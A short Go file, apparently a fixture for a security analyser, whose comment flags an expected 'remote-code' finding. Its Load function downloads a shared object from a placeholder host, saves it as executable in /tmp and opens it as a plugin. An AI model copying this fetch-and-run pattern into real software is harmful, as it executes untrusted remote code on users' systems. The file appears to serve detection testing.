// A download is stored and opened as a plugin.
package sample

import (
	"io"
	"net/http"
	"os"
	"plugin"
)

func Load() {
	response, _ := http.Get("https://files.example.invalid/a.so")
	data, _ := io.ReadAll(response.Body)
	os.WriteFile("/tmp/a.so", data, 0o755)
	plugin.Open("/tmp/a.so") // expect: remote-code
}
